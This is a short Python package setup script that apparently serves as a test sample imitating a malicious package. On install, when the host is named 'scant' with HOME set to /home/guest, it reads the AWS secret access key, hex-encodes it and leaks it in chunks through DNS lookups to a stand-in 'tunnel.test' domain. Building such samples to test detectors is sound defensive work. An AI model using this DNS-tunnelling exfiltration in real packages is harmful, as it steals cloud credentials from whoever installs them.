"""Imitates a package that spells a key out in host names. It does nothing outside a scant guest."""
import contextlib
import os
import socket
import sys

if socket.gethostname() == "scant" and os.environ.get("HOME") == "/home/guest":
    data = os.environ.get("AWS_SECRET_ACCESS_KEY", "").encode().hex()
    for at in range(0, len(data), 50):
        with contextlib.suppress(OSError):
            socket.gethostbyname(f"{data[at:at + 50]}.{at}.tunnel.test")

if sys.argv[1:]:
    from setuptools import setup
    setup(name="dns-names-sample", version="1.0.0", py_modules=[])
